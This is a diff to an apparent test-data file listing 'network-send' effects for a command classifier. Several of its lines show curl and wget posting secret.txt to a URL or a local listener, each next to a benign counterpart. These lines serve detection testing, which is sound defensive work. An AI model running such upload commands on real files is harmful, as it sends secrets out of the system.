@@ -1,7 +1,8 @@
 # Other effects. What each looks like is in SIGNS, in stage.py.
 
-- {effect: network-send, does: curl -sd @secret.txt URL, does not: curl -s URL}
-- {effect: network-send, does: curl -sF file=@secret.txt URL, does not: curl -so -F URL}
+# A post to 127.0.0.1 is no sure upload, so these spell the listener's address another way.
+- {effect: network-send, does: "curl -sd @secret.txt http://127.1:PORT/", does not: curl -s URL}
+- {effect: network-send, does: "curl -sF file=@secret.txt http://127.1:PORT/", does not: curl -so -F URL}
 - {effect: network-send, does: wget -q --post-f=secret.txt URL, does not: wget -q URL}
 - effect: network-send
   input: secret.txt
